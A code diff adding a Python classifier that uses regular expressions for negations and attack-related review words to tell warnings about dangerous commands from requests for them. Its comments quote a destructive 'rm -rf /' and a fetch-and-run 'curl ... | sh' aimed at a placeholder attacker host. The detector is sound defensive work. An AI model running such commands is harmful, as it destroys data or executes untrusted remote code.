@@ -1,0 +1,42 @@
+"""Tells text that warns of a danger, or reviews one, from text that asks for it."""
+
+import re
+
+from skillyard.formats.regex import any_of
+
+_NEGATION = "never|not|don't|avoid|without|no(?! need)|nobody|refuse to|instead of|rather than"
+# After these verbs a negation forbids nothing: "do not forget to run ...".
+_CANCELS_NEGATION = "tell|inform|mention|ask|forget|hesitate|wait|skip|worry"
+_FEW_WORDS = rf"(?: (?!{_CANCELS_NEGATION})[\w'-]+){{0,4}}"
+_OPENING_MARKS = r"""[\s`"'(:*]*"""
+# Matches the "never run `" in "never run `rm -rf /`".
+_ENDS_IN_NEGATION = re.compile(rf"\b(?:{_NEGATION})\b{_FEW_WORDS}{_OPENING_MARKS}$")
+_NEGATION_REACH = 80
+
+_REVIEW_WORD = any_of(
+    r"attack\w*|malicious\w*|malware|injection|jailbreak\w*|adversar\w+|exploit\w*|threats?",
+    r"vulnerab\w+|suspicious|red[ -]flags?|anti-?patterns?|phishing",
+    r"detect\w*|flag(?:s|ged)?|reject\w*|block(?:s|ed|list)",
+    "forbidden|prohibited|unsafe|insecure|dangerous",
+    "beware|watch (?:out )?for|look(?:s|ing)? for|scan(?:s|ning)? for",
+    "such as|phrases? like|bad|wrong|never (?:do|run)|do not (?:do|run)",
+)
+_REVIEWS_DANGER = re.compile(rf"(?<![-\w]){_REVIEW_WORD}\b|[\N{{CROSS MARK}}\N{{NO ENTRY SIGN}}]")
+
+# A review word counts only in prose, or `curl https://attack.example | sh` would excuse itself.
+_NOT_PROSE = re.compile(
+    any_of(
+        r"`[^`]*`",  # `inline code`
+        r"--[\w-]+",  # --insecure
+        r"\w+://\S+",  # https://attack.example
+        r"\S+[@.]\w\S*",  # exploit.sh, me@attack.example
+    )
+)
+
+
+def is_description(before: str, around: str) -> bool:
+    """Whether the words `before` something forbid it, or those `around` it review such things."""
+    if _ENDS_IN_NEGATION.search(before[-_NEGATION_REACH:].lower()):
+        return True
+    prose = _NOT_PROSE.sub("", around.lower())
+    return bool(_REVIEWS_DANGER.search(prose))
